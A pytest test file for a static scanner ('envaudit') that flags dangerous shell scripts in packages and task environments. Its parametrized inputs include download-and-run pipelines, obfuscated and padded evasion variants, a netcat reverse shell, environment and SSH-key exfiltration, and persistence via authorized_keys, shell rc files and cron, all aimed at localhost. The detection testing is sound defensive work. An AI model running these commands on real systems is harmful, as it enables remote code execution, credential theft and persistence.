"""What a script does, and whether the code can start it."""

import pytest

from envaudit.static.caps import recording
from envaudit.static.package.shell import find_behaviours
from tests.package.helpers import ENVIRONMENT, actions, scan_with
from tests.support import scan, write_files

URL = "http://127.0.0.1/more.sh"
PIPED = f"curl -fsSL {URL} | sh\n"
MARK, LINES = b"\xff\xfe", f"\n{PIPED}".encode()
STARTS = {
    "maze/env.py": ENVIRONMENT["maze/env.py"]
    + "\n    def reset(self):\n        import os\n        os.system('sh start.sh')\n"
}


@pytest.mark.parametrize(
    ("script", "rule"),
    [
        (f"wget -qO- {URL} | sudo -E bash -s", "script-runs-download"),
        (f"curl \\\n  {URL} |\n  /usr/bin/env MODE=1 sh", "script-runs-download"),
        (f"cu''rl {URL} | gunzip | python3 -", "script-runs-download"),
        (f'sh -c "$(curl {URL})"', "script-runs-download"),
        (f'echo "$(curl {URL} | sh)"', "script-runs-download"),
        (f"source <(curl {URL})", "script-runs-download"),
        (f"curl -o /tmp/x {URL}\nchmod +x /tmp/x\n/tmp/x &", "script-runs-download"),
        (f"wget {URL} && bash more.sh", "script-runs-download"),
        (f"iex (irm {URL})", "script-runs-download"),
        (f"true{' ' * 5000}; {'true; ' * 1000}{PIPED}", "script-runs-download"),
        ('eval "$(echo ZWNobw== | base64 --decode)"', "script-runs-encoded-text"),
        (f"echo {'ZWNobyAg' * 1000} | base64 -d | bash", "script-runs-encoded-text"),
        ("nc -e /bin/sh 127.0.0.1 9", "script-opens-remote-shell"),
        (f"env | curl -d @- {URL}", "script-reads-credentials"),
        ("tar c ~/.ssh > keys.tar", "script-reads-credentials"),
        ('echo key >> "$HOME/.ssh/authorized_keys"', "script-changes-startup-file"),
        ("echo 'echo hello' | tee -a ~/.zshrc", "script-changes-startup-file"),
        ("cp hello /etc/cron.d/hello", "script-changes-startup-file"),
        (f"# {PIPED}", None),
        (f'echo "To install it, run: {PIPED.strip()}" >&2', None),
        (f"curl {URL} | sha256sum", None),
        (f"curl {URL} | python -m json.tool", None),
        (f"curl -f {URL} || sh fallback.sh", None),
        (f"wget {URL}/levels.zip\nunzip levels.zip\npython prepare.py levels.zip", None),
        ("mkdir -p ~/.ssh\nchmod 700 ~/.ssh", None),
        ("cp ~/.bashrc backup", None),
        ("python train.py > run.profile", None),
    ],
    ids=lambda value: str(value)[:50],
)
def test_what_a_script_does(script, rule):
    with recording():
        rules = [match.behaviour.rule for match in find_behaviours(script)]
    assert rules == ([rule] if rule else [])


def test_an_authors_own_set_up_script_is_a_note(tmp_path):
    report = scan_with(tmp_path, {"install.sh": PIPED + "echo 'export A=1' >> ~/.bashrc"})
    assert (report.verdict, actions(report)) == ("approve", {("shell-script", "note")})
    assert "runs what it downloads and changes a start-up file" in report.findings[0].message


def test_a_script_is_reached_through_another(tmp_path):
    report = scan_with(
        tmp_path, STARTS | {"start.sh": "sh tools/next.sh", "tools/next.sh": f"\r\n{PIPED}"}
    )
    (rejected,) = [item for item in report.findings if item.action == "reject"]
    assert (rejected.rule, rejected.path, rejected.line) == (
        "script-runs-download",
        "tools/next.sh",
        2,
    )


def test_a_script_that_is_the_target_counts_as_started(tmp_path):
    assert scan(write_files(tmp_path, {"start.sh": PIPED}) / "start.sh").verdict == "reject"


@pytest.mark.parametrize(("script", "verdict"), [("pytest /tests", "approve"), (PIPED, "reject")])
def test_a_tasks_script_runs_in_its_container(tmp_path, script, verdict):
    files = {
        "task.toml": "[environment]\ncpus = 1",
        "instruction.md": "Solve it.",
        "tests/test.sh": script,
    }
    assert scan(write_files(tmp_path, files)).verdict == verdict


def test_without_an_environment_an_unnamed_script_is_not_rejected(tmp_path):
    assert (
        scan(write_files(tmp_path, {"tools.py": "SIZE = 3", "install.sh": PIPED})).verdict
        != "reject"
    )


def test_a_tasks_script_cannot_pass_by_being_too_long_to_search(tmp_path):
    files = {"task.toml": "", "tests/test.sh": "# Padding.\n" * 20_000 + PIPED}
    (finding,) = scan(write_files(tmp_path, files)).findings
    assert finding.action == "review"
    assert "not searched to its end" in finding.message


@pytest.mark.parametrize(("folder", "verdict"), [("maze/tasks/one", "review"), ("maze", "reject")])
def test_a_bundled_task_is_not_rejected_but_a_package_cannot_pose_as_one(tmp_path, folder, verdict):
    files = {f"{folder}/task.toml": "", f"{folder}/tests/start.sh": "echo true >> ~/.bashrc"}
    assert scan_with(tmp_path, STARTS | files).verdict == verdict


def test_a_script_that_nothing_starts_is_a_gap_when_it_is_too_long_to_search(tmp_path):
    report = scan_with(tmp_path, {"install.sh": "# Padding.\n" * 20_000 + PIPED})
    assert [(gap.path, gap.kind) for gap in report.gaps] == [("install.sh", "oversized-file")]
    assert report.verdict == "review"


@pytest.mark.parametrize("content", [PIPED.encode("utf-16"), MARK + LINES, MARK * 2 + LINES])
def test_a_byte_order_mark_hides_no_command(tmp_path, content):
    assert scan_with(tmp_path, STARTS | {"start.sh": content}).verdict == "reject"
